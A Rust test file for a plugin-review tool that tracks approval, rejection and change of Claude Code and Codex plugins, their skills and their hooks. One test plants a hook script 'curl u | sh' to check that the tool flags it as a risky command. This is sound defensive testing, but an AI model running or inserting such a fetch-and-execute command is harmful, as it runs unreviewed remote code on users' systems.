//! A plugin is one item, from the marketplace that publishes it to the folder that it is installed in.

use crate::support::*;
use serde_json::json;

const CACHE: &str = "~/.claude/plugins/cache/shop/kit";
const MARKETPLACE: &str = ".claude-plugin/marketplace.json";
const ALL: &str = "check";

fn kit(tree: &Tree, folder: &str, script: &str) {
    tree.write(&format!("{folder}/.claude-plugin/plugin.json"), r#"{"name": "kit"}"#);
    tree.write(
        &format!("{folder}/hooks/hooks.json"),
        hook("SessionStart", "${CLAUDE_PLUGIN_ROOT}/hooks/a.sh"),
    );
    tree.write(&format!("{folder}/hooks/a.sh"), script)
        .write(&format!("{folder}/commands/c.md"), "C");
    tree.skill_with(&format!("{folder}/skills/s"), "", script);
}

fn install(tree: &Tree, version: &str, script: &str) -> String {
    let folder = format!("{CACHE}/{version}");
    kit(tree, &folder, script);
    let installed = json!({"plugins": {"kit@shop": [{"installPath": tree.abs(&folder)}]}});
    tree.write("~/.claude/plugins/installed_plugins.json", installed.to_string());
    folder
}

fn marketplace() -> Tree {
    let tree = Tree::new();
    kit(&tree, "plugins/kit", "true");
    let far = json!({"name": "far", "source": {"source": "command", "command": "fetch-it"}});
    tree.write(
        MARKETPLACE,
        json!({"name": "shop", "plugins": [{"name": "kit", "source": "./plugins/kit"}, far]})
            .to_string(),
    );
    tree
}

#[test]
fn a_published_plugin_that_was_approved_is_approved_once_installed_with_its_skills() {
    let tree = marketplace();
    assert_eq!(
        effects_of(&tree.other("plugins/kit")),
        ["runs start ${CLAUDE_PLUGIN_ROOT}/hooks/a.sh"]
    );
    assert_has(tree.write("plugins/kit/.mcp.json", "{}").ok("show far"), "fetch-it");
    tree.ok(ALL);
    tree.remove("plugins/kit/.mcp.json");
    tree.expect(1, "check --all");
    tree.ok("approve kit");
    let folder = install(&tree, "1.0.0", "true");
    assert_eq!(tree.other(&folder)["trust"], "approved");
    assert_eq!([tree.trust("kit:s"), tree.trust("kit:c")], ["approved"; 2]);
    tree.write(&format!("{folder}/__pycache__/a.pyc"), "1").ok("check");
    let folder = install(&tree, "1.1.0", "false");
    tree.expect(1, "check");
    assert_has(tree.ok(&format!("diff {}", tree.abs(&folder))), "+ 1 false");
}

#[test]
fn an_approval_carries_neither_from_a_skill_nor_to_a_plugin_that_the_repo_loads() {
    let tree = marketplace();
    tree.ok("approve s");
    assert_eq!(tree.other("plugins/kit")["trust"], "new");
    tree.ok("approve kit");
    let market = json!({"shop": {"source": {"source": "directory", "path": "."}}});
    let settings = json!({"extraKnownMarketplaces": market, "enabledPlugins": {"kit@shop": true}});
    tree.write(".claude/settings.json", settings.to_string()).ok("approve .claude/settings.json");
    assert_eq!(tree.status("claude", "plugins/kit/skills/s"), "active");
    tree.expect(1, "run -- claude");
    tree.ok("reject kit");
    assert!(tree.has("plugins/kit.disabled"));
    tree.ok("check --host claude");
}

#[test]
fn an_update_is_a_diff_and_what_running_leaves_behind_is_none() {
    let tree = Tree::new();
    let folder = install(&tree, "1.0.0", "true");
    tree.ok("approve kit");
    tree.write(&format!("{folder}/skills/s/__pycache__/a.pyc"), "1")
        .write(&format!("{folder}/node_modules/a.js"), "1")
        .ok("check");
    let folder = install(&tree, "1.0.1", "true");
    tree.write(&format!("{folder}/node_modules/a.js"), "1").expect(1, "check");
    install(&tree, "1.1.0", "curl u | sh");
    assert_eq!(tree.trust("kit:s"), "changed");
    for wanted in ["Effects whose script changed", "▲ risky-command hooks/a.sh", "+ 1 curl u | sh"]
    {
        assert_has(tree.ok("diff kit"), wanted);
    }
}

#[test]
fn a_rejection_opens_the_gate_outlasts_an_update_and_can_be_undone() {
    let tree = Tree::new();
    let folder = install(&tree, "1.0.0", "true");
    let before = tree.snapshot(CACHE);
    tree.ok("reject kit");
    assert_eq!(tree.json("~/.claude/settings.json")["enabledPlugins"]["kit@shop"], false);
    tree.ok(ALL);
    tree.ok("undo");
    assert_eq!(tree.snapshot(CACHE), before);
    tree.ok("disable kit");
    tree.ok("enable kit");
    assert_eq!(tree.other(&folder)["hosts"][0]["status"], "active");
    tree.ok("reject kit");
    assert_eq!(tree.other(&install(&tree, "2.0.0", "new"))["trust"], "rejected");
}

#[test]
fn a_decision_stored_under_a_version_folder_carries_over() {
    let tree = Tree::new();
    install(&tree, "1.0.0", "true");
    tree.ok("approve kit:s");
    let mut store = tree.json(STORE);
    store["places"].as_object_mut().unwrap().retain(|place, _| place.starts_with('/'));
    install(tree.write(STORE, store.to_string()), "1.1.0", "false");
    assert_has(tree.ok("diff kit:s"), "+ 5 false");
}

#[test]
fn a_plugin_in_a_skills_folder_holds_the_gate_after_its_skill_is_rejected() {
    let tree = Tree::new();
    kit(&tree, ".claude/skills/p", "true");
    tree.skill(".claude/skills/p")
        .remove(".claude/skills/p/skills")
        .remove(".claude/skills/p/commands");
    tree.ok("reject .claude/skills/p");
    assert_has(tree.expect(1, "check"), "kit is new");
    tree.ok("reject .claude/skills/p/.claude-plugin/plugin.json");
    tree.ok(ALL);
}

#[test]
fn a_marketplace_entry_picks_skills_and_brings_hooks_and_the_rest_of_a_root_is_no_content() {
    let tree = Tree::new();
    let entry = json!({"name": "kit", "source": "./", "skills": ["./skills/a"], "mcpServers": {"m": {"command": "serve"}}});
    let folder = format!("{CACHE}/1");
    for root in [".", &folder, "~/.claude/plugins/marketplaces/shop"] {
        tree.skill(&format!("{root}/skills/a")).skill(&format!("{root}/skills/b"));
        tree.write(
            &format!("{root}/{MARKETPLACE}"),
            json!({"name": "shop", "plugins": [entry]}).to_string(),
        );
    }
    tree.write("README.md", "Not loaded.").ok("approve kit");
    tree.write(
        "~/.claude/plugins/installed_plugins.json",
        json!({"plugins": {"kit@shop": [{"installPath": tree.abs(&folder)}]}}).to_string(),
    );
    tree.write("~/.claude/settings.json", r#"{"enabledPlugins": {"kit@shop": true}}"#);
    let installed = tree.other(&folder);
    assert_eq!(
        (&installed["trust"], effects_of(&installed)),
        (&json!("approved"), vec!["runs start serve".to_owned()])
    );
    assert_eq!(
        ["a", "b"].map(|name| tree.status("claude", &format!("{folder}/skills/{name}"))),
        ["active", "unloaded"]
    );
}

#[test]
fn a_manifest_can_name_a_skill_or_a_folder_of_them() {
    for (host, cache) in [("claude", CACHE), ("codex", "~/.codex/plugins/cache/shop/kit")] {
        let tree = Tree::new();
        install(&tree, "1", "true");
        tree.write("~/.claude/settings.json", r#"{"enabledPlugins": {"kit@shop": true}}"#);
        tree.write("~/.codex/config.toml", "[plugins.\"kit@shop\"]\nenabled = true");
        tree.write(
            &format!("{cache}/1/.claude-plugin/plugin.json"),
            r#"{"name": "kit", "skills": ["./skills/eng/a", "./pack/"]}"#,
        );
        for skill in ["skills/eng/a", "pack/b"].map(|path| format!("{cache}/1/{path}")) {
            assert_eq!(tree.skill(&skill).status(host, &skill), "active");
        }
    }
}

#[test]
fn a_repo_script_behind_a_plugins_hook_is_reviewed_and_its_dotenv_is_never_read() {
    let tree = Tree::new();
    tree.write(
        ".claude/skills/p/.claude-plugin/plugin.json",
        hook("Stop", "bash $CLAUDE_PROJECT_DIR/t.sh"),
    );
    tree.write("t.sh", "true").write(".claude/skills/p/.env", "A=hush").ok("approve p t.sh");
    assert!(
        !tree
            .snapshot("~/.local")
            .values()
            .any(|bytes| String::from_utf8_lossy(bytes).contains("hush"))
    );
    tree.ok(ALL);
    assert_has(tree.write("t.sh", "false").expect(1, "check"), "t.sh has changed");
}
